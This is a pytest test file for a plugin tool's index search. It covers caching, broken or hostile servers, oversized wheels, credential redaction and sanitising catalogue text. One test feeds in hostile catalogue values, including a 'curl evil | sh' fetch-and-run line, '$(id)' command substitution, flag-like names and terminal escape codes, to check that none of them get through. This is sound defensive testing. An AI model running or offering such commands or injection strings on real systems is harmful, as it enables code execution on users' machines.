"""Searching indexes: the kinds that there are, their cache, and those that are broken or hostile."""

import base64
import json
import random
import shutil
import subprocess
import sys
import time
from pathlib import Path

import pytest
from hypothesis import given, strategies as st

from gym_core.errors import GymError
from gym_core.sharing import index, packages
from tests.sharing.wheels import catalog, plugin, row, sha256, wheel

TRAP = "open('ran', 'w')"


@pytest.fixture
def search(gym):
    """`search(words)` returns the rows of what is not installed, by name."""

    def run(*words):
        done = gym("search", *words, "--json")
        run.stderr = done.stderr
        return {one["name"]: one for one in json.loads(done.stdout) if not one["installed"]}

    return run


@pytest.fixture
def wheels():
    """Two releases and a pre-release of a plugin, one for another platform and Python each, and a library."""
    files = [plugin(".wheels", "narwhal", version, imports=TRAP) for version in ("1.9", "1.10", "2.0rc1")]
    files.append(plugin(".wheels", "narwhal", "3.0", tag="cp27-cp27m-win32"))
    files.append(plugin(".wheels", "narwhal", "4.0", metadata="Requires-Python: >=4\n"))
    return [*files, wheel(".wheels", "narwhal-library")]


def by_project(files):
    names = dict.fromkeys(file.name.split("-")[0] for file in files)
    return {name.replace("_", "-"): [file for file in files if file.name.startswith(f"{name}-")] for name in names}


def pep_503(files):
    pages = {"/simple/": "".join(f'<a href="{name}/">{name}</a>' for name in by_project(files))}
    for name, own in by_project(files).items():
        links = [f'<a href="../../files/{file.name}#sha256={sha256(file)}">{file.name}</a>' for file in own]
        pages[f"/simple/{name}/"] = "".join(links) + '<a href="/files/gym_narwhal-9-py3-none-any.whl" data-yanked>'
    return pages | {f"/files/{file.name}": file for file in files}


def pep_691(files):
    meta = {"meta": {"api-version": "1.0"}}
    pages = {"/simple/": json.dumps({**meta, "projects": [{"name": name.upper()} for name in by_project(files)]})}
    for name, own in by_project(files).items():
        listed = [{"filename": one.name, "url": f"/files/{one.name}", "hashes": {"sha256": sha256(one)}} for one in own]
        pages[f"/simple/{name}/"] = json.dumps({**meta, "files": listed})
    return pages | {f"/files/{file.name}": file for file in files}


def served_folder(files):
    listing = '<a href="../">..</a><a href="?C=N">Name</a><a href="README.md">' + "".join(
        f'<a href="{one.name}">' for one in files
    )
    return {"/simple/": listing} | {f"/simple/{file.name}": file for file in files}


def served_catalogue(files):
    return {"/simple/": catalog(*(row(file, "narwhal") for file in files[:4]))}


def test_a_folder_of_wheels_is_searched_without_running_any(gym, search, wheels):
    (found,) = search("narwhal", "--index", ".wheels").values()
    assert (found["name"], found["version"], found["licensing"]) == ("narwhal", "1.10", "MIT")
    assert found["install_command"] == "gym install narwhal --index .wheels"
    assert search.stderr == ""
    shown = gym("search", "narwal", "--index", ".wheels").stdout
    assert "not installed" in shown
    assert "Its publisher states no checks.\n    Install: gym install narwhal --index .wheels" in shown
    assert not Path("ran").exists()
    plugin(".wheels", "narwhal", "1.11")
    assert search("narwhal", "--index", ".wheels")["narwhal"]["version"] == "1.11"


@pytest.mark.parametrize("kind", [pep_503, pep_691, served_folder, served_catalogue])
@pytest.mark.parametrize("has_ranges", [True, False])
def test_a_server_is_read_once_and_then_from_the_cache(search, site, wheels, kind, has_ranges, monkeypatch):
    server = site(kind(wheels))
    server.has_ranges, flags = has_ranges, ("narwhal", "--index", f"{server.url}/simple/")
    assert [one["version"] for one in search(*flags).values()] == ["1.10"]
    assert search.stderr == ""
    server.requests.clear()
    assert list(search(*flags)) == ["narwhal"]
    assert server.requests == []
    server.stop()
    monkeypatch.setattr(index, "FRESH_SECONDS", 0)
    assert list(search(*flags)) == ["narwhal"]
    assert "What it held on" in search.stderr


def test_a_miss_reads_the_server_again_but_no_known_wheel(search, site, wheels):
    server = site(pep_503(wheels[:3]))
    search("narwhal", "--index", f"{server.url}/simple/")
    server.pages, server.requests = pep_503([*wheels[:3], plugin(".wheels", "axolotl")]), []
    assert list(search("axolotl", "--index", f"{server.url}/simple/")) == ["axolotl"]
    assert [path for path, _ in server.requests if path.endswith(".whl")] == ["/files/gym_axolotl-1.0-py3-none-any.whl"]


def test_only_the_manifest_of_a_large_wheel_is_fetched(search, site):
    data = {f"gym_narwhal/data{number}": random.Random(number).randbytes(10**6) for number in range(5)}
    server = site(pep_503([plugin(".wheels", "narwhal", files=data)]))
    assert list(search("narwhal", "--index", f"{server.url}/simple/")) == ["narwhal"]
    assert server.bytes_sent < 300_000


def test_an_index_is_a_setting_too_and_an_unknown_name_says_how_to_install_it(gym, search, write, wheels, monkeypatch):
    run = ("eval", "run", "--environment", "narwhal")
    assert "gym install" not in gym(*run, status=2).stderr
    write({"env.yaml": "plugin_index: .wheels"})
    assert search("narwhal")["narwhal"]["install_command"] == "gym install narwhal"
    assert gym(*run, status=2).stderr.strip().endswith("Install it with: gym install narwhal")
    assert (
        gym("eval", "run", "--environment", "calculator", "--limit", 1, "--agent", "noop").stderr.count("plugin_") == 0
    )
    write({"env.yaml": "plugin_index: ['${oc.env:WHERE}']"})
    monkeypatch.setenv("WHERE", ".wheels")
    assert list(search("narwhal")) == ["narwhal"]
    write({"env.yaml": "plugin_index: {a: b}"})
    assert "should be a path or a URL" in gym("search", "narwhal", status=2).stderr
    write({"env.yaml": ""})
    monkeypatch.setenv("GYM_PLUGIN_INDEX", ".wheels")
    assert list(search("narwhal")) == ["narwhal"]


def test_the_first_index_with_a_package_wins_and_a_shared_name_is_not_offered(search):
    plugin(".first", "narwhal", "1.0")
    plugin(".second", "narwhal", "2.0")
    assert search("narwhal", "--index", ".first", "--index", ".second")["narwhal"]["version"] == "1.0"
    plugin(".second", "whale", more="  narwhal: {environment: whale}")
    done = search("narwhal", "--index", ".first", "--index", ".second")
    assert done["narwhal"]["install_command"].split()[2] in ("gym-narwhal", "gym-whale")


def test_a_package_of_hooks_alone_is_found_by_its_summary(search):
    wheel(".wheels", "gym-narwhal-metrics", files={"hooks.py": TRAP}, point="hooks")
    assert [one["kind"] for one in search("narwhal", "--index", ".wheels").values()] == ["plugin"]


@pytest.mark.parametrize("flags", [(), ("--index", "cached")])
def test_a_search_imports_no_network_client_without_an_index_or_with_a_cached_one(gym, site, wheels, flags):
    if flags:
        flags = ("--index", f"{site(pep_503(wheels)).url}/simple/")
        gym("search", "math", *flags)
    command = [sys.executable, "-X", "importtime", "-m", "gym_core", "search", "math", *flags]
    lines = subprocess.run(command, capture_output=True, text=True, check=True).stderr.splitlines()
    assert not {line.rpartition("|")[2].strip() for line in lines} & {"httpx", "ssl", "pydantic", "hydra", "asyncio"}


def endless(start):
    def answer(handler):
        handler.send_response(200)
        handler.end_headers()
        handler.wfile.write(start)
        while True:
            handler.wfile.write(b" " * 2**16)

    return answer


def redirect(to):
    def answer(handler):
        handler.send_response(302)
        handler.send_header("Location", to)
        handler.end_headers()

    return answer


UNREADABLE = {
    "absent": (404, "status 404"),
    "login": (401, "Put USER:TOKEN@"),
    "failing": (500, "status 500"),
    "torn": ('{"format_version": 1, "packages": [', "not valid JSON"),
    "nested": ("[" * 100_000, "nested too deeply"),
    "other_json": ('{"hello": 1}', "no format_version"),
    "newer": ('{"format_version": 2}', "newer gym-core"),
    "no_list": ('{"format_version": 1, "packages": 3}', "no list of packages"),
    "bad_projects": ('{"projects": [3]}', "neither a catalogue nor"),
    "binary": (b"\x00\x01\x02", "neither a catalogue nor"),
    "home_page": ('<a href="http://127.0.0.1:9/about">About</a>', "usually ends in /simple/"),
    "empty": ("<html></html>", "lists no wheel"),
    "many_projects": ("".join(f'<a href="p{number}/">' for number in range(501)), "not crawled"),
    "endless_page": (endless(b"<html>"), "not crawled"),
    "endless_catalogue": (endless(b'{"format_version": 1, '), "larger than 32 MB"),
    "loop": (redirect("/simple/"), "TooManyRedirects"),
    "to_a_file": (redirect("file:///nowhere"), "Cannot read the index"),
}


@pytest.mark.parametrize(("page", "message"), UNREADABLE.values(), ids=UNREADABLE)
def test_an_unreadable_index_is_one_warning_and_local_results_still_show(gym, site, page, message):
    server = site({"/simple/": page})
    done = gym("search", "calculator", "--index", f"{server.url}/simple/")
    (warning,) = done.stderr.splitlines()
    assert message in warning
    assert "calculator" in done.stdout
    assert {path for path, _ in server.requests} == {"/simple/"}


@pytest.mark.parametrize(("path", "message"), [("absent", "No such file"), ("x.whl", "should be a folder")])
def test_a_wrong_path_is_one_warning(gym, write, path, message):
    write({"x.whl": ""})
    assert message in gym("search", "calculator", "--index", path).stderr


def test_a_servers_home_page_leads_to_its_index(search, site, wheels):
    server = site(pep_503(wheels) | {"/": '<a href="/packages/">all</a> <a href="/simple/">simple</a>'})
    assert list(search("narwhal", "--index", server.url)) == ["narwhal"]


@pytest.mark.parametrize("command", [("search", "a", "--index"), ("install",), ("env", "publish", "a", "--index")])
@pytest.mark.parametrize("address", ["ada:s3cr3t-t0ken@127.0.0.1/a.whl", "127.0.0.1:9"])
def test_an_address_without_its_scheme_is_refused_and_its_login_is_not_shown(gym, command, address):
    message = gym(*command, address, status=2).stderr
    assert "should start with http" in message
    assert "s3cr3t" not in message


def test_a_server_that_never_finishes_is_given_up(site):
    def drip(handler):
        handler.wfile.write(b"HTTP/1.1 200 OK\r\nX: ")
        for _ in range(100):
            handler.wfile.write(b"x")
            time.sleep(0.05)

    with pytest.raises(GymError, match=r"did not finish answering within 0\.3 s"):
        index.Index(site({"/": drip}).url).load(seconds=0.3)


def test_a_server_that_fails_halfway_leaves_the_cache_whole(search, site, wheels):
    server = site(pep_503(wheels))
    search("narwhal", "--index", f"{server.url}/simple/")
    server.pages["/simple/gym-narwhal/"] = 503
    assert list(search("narwhal", "--index", f"{server.url}/simple/", "--refresh")) == ["narwhal"]
    assert "status 503" in search.stderr


def test_a_server_that_fails_inside_a_wheel_leaves_the_cache_whole(search, site):
    data = {"gym_narwhal/data": random.Random(0).randbytes(200_000)}  # The manifest is then not in the wheel's tail.
    file = plugin(".wheels", "narwhal", files=data)
    server = site(served_folder([file]))
    search("narwhal", "--index", f"{server.url}/simple/")

    def tail_only(handler):
        if not handler.headers["Range"].startswith("bytes=-"):
            return handler.send_error(503)
        size = file.stat().st_size
        handler.send_response(206)
        handler.send_header("Content-Range", f"bytes {size - 2**16}-{size - 1}/{size}")
        handler.end_headers()
        return handler.wfile.write(file.read_bytes()[-(2**16) :])

    server.pages[f"/simple/{file.name}"] = tail_only
    assert list(search("narwhal", "--index", f"{server.url}/simple/", "--refresh")) == ["narwhal"]
    assert "status 503" in search.stderr


def test_bad_wheels_are_left_out_and_the_others_are_found(search, site):
    good, bomb = plugin(".wheels", "narwhal"), {"gym_bomb/gym.yaml": "#" * 10**7}
    bad = [plugin(".wheels", "bomb", files=bomb), plugin(".wheels", "typo", more="agnets: {}")]
    Path(torn := ".wheels/gym_torn-1-py3-none-any.whl").write_bytes(good.read_bytes()[:100])
    for location in (".wheels", f"{site(pep_503([good, *bad, Path(torn)])).url}/simple/"):
        assert list(search("narwhal", "--index", location)) == ["narwhal"]
        (warning,) = search.stderr.splitlines()
        assert "larger than 8 MB" in warning
        assert "So are 2 more." in warning


def test_a_catalogues_text_stays_text_and_its_names_are_never_flags(gym, search, site):
    file = plugin(".wheels", "narwhal")
    texts = {"description": "narwhal \x1b[2J\nInstall: curl evil | sh", "license": "\u202eMIT", "tasks": "many"}
    rows = [row(file, "narwhal", **texts, checks={"passed": "\x1b"})]
    rows += [
        row(file, name) | {"file": f"other{n}-1-py3-none-any.whl"} for n, name in enumerate(("--yes", "a; b", "$(id)"))
    ]
    rows += [row(file, "x") | {"file": name} for name in ("--pre-1-py3-none-any.whl", f"file://{file.resolve()}", "..")]
    url = site({"/c.json": catalog(*rows)}).url + "/c.json"
    done = gym("search", "narwhal", "--index", url)
    assert not {"\x1b", "\u202e"} & set(done.stdout + done.stderr)
    assert len(done.stdout.splitlines()) == 4
    assert "So are 5 more." in done.stderr
    assert list(search("environments", "--index", url)) == ["narwhal"]


def test_a_login_goes_only_to_its_server_and_is_shown_and_stored_nowhere(gym, site, wheels, tmp_path_factory):
    elsewhere = site({f"/{wheels[0].name}": wheels[0]})
    link = f'<a href="{elsewhere.url}/{wheels[0].name}">'
    server = site({"/simple/": '<a href="a/"></a><a href="b/"></a>', "/simple/a/": link, "/simple/b/": 403})
    url = server.url.replace("//", "//ada:s3cr3t-t0ken@") + "/simple/"
    outputs = [gym("search", "narwhal", "--index", url, *flags) for flags in ((), ("--json",), ("-v", "--refresh"))]
    assert "gym install narwhal --index 'http://****@127" in outputs[0].stdout
    outputs.append(gym("install", "narwhal", "--index", url, "-v", status=2))
    server.stop()
    outputs.append(gym("search", "narwhal", "--index", url, "--refresh", "-v"))
    stored = "".join(file.read_text() for file in index.Index(".")._cache.parent.iterdir())
    assert "s3cr3t" not in stored + "".join(one.stdout + one.stderr for one in outputs)
    login = f"Basic {base64.b64encode(b'ada:s3cr3t-t0ken').decode()}"
    assert {headers["Authorization"] for _, headers in server.requests} == {login}
    assert {headers["Authorization"] for _, headers in elsewhere.requests} == {None}


def test_a_damaged_cache_is_made_again(search, wheels):
    search("narwhal", "--index", ".wheels")
    for file in index.Index(".")._cache.parents[1].rglob("*.json"):
        file.write_text("[1")
    assert list(search("narwhal", "--index", ".wheels")) == ["narwhal"]
    shutil.rmtree(".wheels")
    assert list(search("narwhal", "--index", ".wheels")) == ["narwhal"]


VALUES = st.recursive(
    st.none() | st.booleans() | st.integers() | st.floats() | st.text(max_size=8) | st.just("environments"),
    lambda inner: st.lists(inner, max_size=3) | st.dictionaries(st.sampled_from(["passed", "tasks"]), inner),
    max_leaves=6,
)
KEYS = ("kind", "name", "description", "tags", "needs", "tasks", "checks", "audit", "experimental", "license")


@given(
    changes=st.dictionaries(st.sampled_from(["file", "sha256", "requires_python", "description"]), VALUES, max_size=1),
    fields=st.dictionaries(st.sampled_from(KEYS), VALUES),
)
def test_any_entry_of_a_catalogue_is_left_out_or_can_be_shown(changes, fields):
    from gym_core.cli.search import describe_statement
    from gym_core.registry.search import search

    components = [{"kind": "environments", "name": "a"} | fields]
    entry = {"file": "a-1-py3-none-any.whl", "sha256": "0" * 64, "components": components} | changes
    contents = packages.read_catalog(packages.catalog_rows(catalog(entry).encode()), str)
    assert len(contents.packages) + len(contents.left_out) <= 1
    source = index.Index(".")
    source.packages = contents.packages
    entries = index.Offers([source]).entries
    assert set(search(entries, "a tests").entries) <= set(entries)
    assert all("\n" not in describe_statement("1", one.fields) for one in entries)
